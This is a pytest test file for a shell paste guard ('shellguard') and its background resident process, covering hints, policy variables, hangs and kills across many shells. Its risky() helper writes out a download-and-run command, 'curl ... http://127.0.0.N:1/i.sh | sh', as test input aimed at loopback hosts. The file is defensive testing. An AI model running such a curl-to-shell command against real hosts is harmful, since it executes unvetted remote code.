"""Real shells and their real hooks, with a real resident that answers, dies or hangs."""

import os
import re
import shlex
import signal
import sys
from contextlib import ExitStack
from functools import cache
from itertools import count, cycle, islice

import pytest

from tests.hooks.resident.support import configure, until
from tests.hooks.shell.builds import BUILDS, required, shell_name
from tests.hooks.shell.session import CARD, Session
from tests.support.terminal import ENTER

each_build = pytest.mark.parametrize("build", BUILDS)


@pytest.fixture
def start(copy, home):
    """Test shells wait long for a resident, since the machine may be busy, unless they are `impatient`."""
    numbers = count()

    @cache
    def hook(name):
        return copy.run("init", name).replace(copy.python, sys.executable)

    with ExitStack() as sessions:

        def start_session(build, *, impatient=False, before=""):
            name, own_home = shell_name(BUILDS[build]), home.parent / f"home-{next(numbers)}"
            assign = "set -g {} {}" if name == "fish" else "{}={}"
            session = Session(
                name, required(BUILDS[build]), own_home, hook=hook(name), before=before,
                after=assign.format("__shellguard_resident_patience", 1) if impatient else "",
                env={"XDG_RUNTIME_DIR": os.environ["XDG_RUNTIME_DIR"]},
            )  # fmt: skip
            sessions.enter_context(session).replace_checker(f'exec {shlex.quote(copy.python)} "$@"')
            session.wait_for_line()
            return session

        yield start_session


@pytest.fixture
def gate(own_copy, copy, home):
    """While this folder is there, a worker that has its text leaves a note in it, and waits."""
    gate = home / "gate"
    wait = f"""while request.pid != os.getpid() and os.path.isdir({str(gate)!r}):
        open({str(gate)!r} + f"/{{os.getpid()}}", "w").close()
        time.sleep(0.05)
    """
    copy.edit("hooks/resident/worker.py", "is_current = ", f"{wait}is_current = ")
    return gate


def risky(number):
    """Its hint names the host, and so shows whose answer it is. Nothing listens there."""
    return f"curl -fsS http://127.0.0.{number}:1/i.sh | sh"


def hosts_hinted(shell):
    return [int(number) for number in re.findall(r"^caution  .*127\.0\.0\.(\d+)", shell.text, re.MULTILINE)]


def until_in_all(shells, condition, description):
    """All screens are read meanwhile, since fish waits for its terminal."""
    return until(lambda: all(shell.read(0) for shell in shells) and condition(), description)


def paste_in_all(shells, first):
    for number, shell in enumerate(shells, first):
        shell.paste(risky(number))


def expect_own_hints(shells, first):
    until_in_all(shells, lambda: all(map(hosts_hinted, shells)), "a hint in every shell")
    assert list(map(hosts_hinted, shells)) == [[number] for number in range(first, first + len(shells))]


def clear(shell):
    shell.interrupt()
    shell.output_of("true")
    shell.screen.scrollback.clear()
    shell.screen.erase_in_display(1)
    shell.output_of("true")


@each_build
def test_the_first_paste_starts_one_that_the_shell_cannot_feel(absent, start, build):
    shell = start(build)

    def is_up():
        if not absent.pids:
            shell.paste("true")
            shell.wait_for_line("true")
            shell.enter()
            shell.output_of("true")
        return absent.slots

    until(is_up, "a paste to start the resident")
    pid, cold_checks = absent.pid, shell.processes_started
    assert "shellguard" not in shell.output_of("wait; jobs")
    shell.paste(risky(1))
    expect_own_hints([shell], 1)
    assert shell.processes_started == cold_checks
    shell.interrupt()
    shell.process.close(force=True)
    assert absent.warm("ls") == "pass\t"
    assert absent.pid == pid


@each_build
def test_a_variable_counts_only_once_it_is_exported(resident, start, home, build):
    (home / "policy.toml").write_text('version = 1\n[levels]\ndownload-and-run = "danger"\n')
    is_fish = build.startswith("fish")
    assignment = f"SHELLGUARD_POLICY{' ' if is_fish else '='}{home}/policy.toml"
    shell = start(build, before=f"set -g {assignment}" if is_fish else assignment)
    shell.paste(risky(1))
    expect_own_hints([shell], 1)
    shell.interrupt()
    shell.output_of(f"set -gx {assignment}" if is_fish else f"export {assignment}")
    shell.paste(risky(2))
    shell.wait_for(re.compile(r"^danger  .*127\.0\.0\.2", re.MULTILINE))
    assert shell.processes_started == 0


@each_build
def test_the_setting_reaches_an_open_shell(resident, start, build):
    shell = start(build)
    configure(shell.home, "resident = false")
    shell.paste(risky(1))
    expect_own_hints([shell], 1)
    resident.wait_until_gone()


@each_build
def test_a_late_answer_is_not_taken_for_the_next_paste(gate, resident, start, build):
    shell = start(build, impatient=True)
    gate.mkdir()

    def is_held():
        if not (resident.path / "stalled").exists():  # which a busy machine can cause too soon
            shell.paste("true")
            shell.wait_for_line("true")
            shell.enter()
        return list(gate.iterdir())

    until(is_held, "a worker to hold a routine text")
    gate.rename(gate.with_name("open"))  # now it says `pass`
    shell.paste(risky(1))
    expect_own_hints([shell], 1)
    shell.send(ENTER)
    shell.wait_for(CARD)


@each_build
def test_only_one_paste_waits_for_a_suspended_one(resident, start, build):
    impatient, patient = start(build, impatient=True), start(build)
    with resident.suspended():
        for shell in (impatient, patient):
            shell.paste(risky(1))
            expect_own_hints([shell], 1)
        assert len(list(resident.path.glob("*/taken"))) == 1
    until(lambda: not (resident.path / "stalled").exists(), "the mark to go")
    cold_checks = patient.processes_started
    clear(patient)
    patient.paste(risky(2))
    expect_own_hints([patient], 2)
    assert patient.processes_started == cold_checks


def twenty(start, **options):
    return [start(build, **options) for build in islice(cycle(BUILDS), 20)]


def test_twenty_shells_get_their_own_answers_and_outlive_a_kill_in_mid_request(gate, resident, start):
    shells = twenty(start)
    paste_in_all(shells, 1)
    expect_own_hints(shells, 1)
    assert not any(shell.processes_started for shell in shells)

    for shell in shells:
        clear(shell)
    resident.wait_until_settled()
    gate.mkdir()
    paste_in_all(shells, 101)
    until_in_all(shells, lambda: len(list(resident.path.glob("*/taken"))) >= 12, "most to be asking")
    until_in_all(shells, lambda: list(gate.iterdir()), "workers to hold texts")
    resident.signal(signal.SIGKILL)
    gate.rename(gate.with_name("open"))
    expect_own_hints(shells, 101)
    assert any(shell.processes_started for shell in shells)
    until(lambda: resident.start().warm("ls") == "pass\t", "a new resident")
    assert len(resident.leaders) == 1


def test_twenty_shells_outlive_a_stop_in_mid_request(gate, resident, start):
    shells = twenty(start, impatient=True)
    pid = resident.pid
    gate.mkdir()
    paste_in_all(shells, 1)
    # On a busy machine, they may all give up before a worker has a text.
    until_in_all(shells, lambda: list(gate.iterdir()) or all(map(hosts_hinted, shells)), "a held text")
    with resident.suspended():
        expect_own_hints(shells, 1)
        assert all(shell.processes_started for shell in shells)
        for shell in shells:
            clear(shell)
        gate.rename(gate.with_name("open"))
        paste_in_all(shells, 101)  # as the late answers come
    expect_own_hints(shells, 101)
    assert resident.leaders == [pid]
